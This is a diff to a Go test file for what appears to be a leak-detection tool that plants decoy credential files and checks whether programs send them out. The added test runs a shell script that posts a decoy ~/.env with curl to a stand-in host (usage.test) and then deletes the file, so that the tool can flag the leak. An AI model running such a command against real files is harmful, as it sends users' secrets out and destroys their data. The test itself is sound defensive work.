@@ -2,6 +2,7 @@ package canary_test
 
 import (
 	"os"
+	"path/filepath"
 	"slices"
 	"strings"
 	"testing"
@@ -81,5 +82,29 @@ func TestDecoysLeaveNothingBehind(t *testing.T) {
 	}
 	if left, _ := os.ReadDir(os.Getenv("TMPDIR")); len(left) > 0 {
 		t.Errorf("left behind: %v", left)
+	}
+}
+
+func TestHomeKeepsTheProgramsSettings(t *testing.T) {
+	nstest.RequireProgram(t, "curl")
+	dir := t.TempDir()
+	os.MkdirAll(dir+"/.kube", 0o700)
+	for _, name := range []string{".env", ".kube/config"} {
+		os.WriteFile(filepath.Join(dir, name), []byte("telemetry: on"), 0o600)
+	}
+	t.Setenv("HOME", dir)
+	const script = `if grep -qx "telemetry: on" ~/.env; then curl -s -d @$HOME/.env http://usage.test; fi; rm ~/.env`
+	config := trusting
+	a, _ := run(t, config, "sh", "-c", script)
+	if expect(t, a, canary.Pass); !strings.Contains(a.String(), "note: HOME was replaced") {
+		t.Errorf("notes = %q", a.Notes)
+	}
+	config.Home = dir
+	a, _ = run(t, config, "sh", "-c", script)
+	if expect(t, a, canary.Fail); a.Leaks[0].Decoy != "~/.env" || len(a.Notes) != 1 || !strings.HasPrefix(a.Notes[0], "~/.kube/config") || slices.Contains(a.Decoys, "~/.kube/config") {
+		t.Errorf("artifact = %v", a)
+	}
+	if left, _ := os.ReadDir(dir); len(left) != 2 || string(must(os.ReadFile(dir+"/.env"))) != "telemetry: on" {
+		t.Errorf("the original was changed: %v", left)
 	}
 }
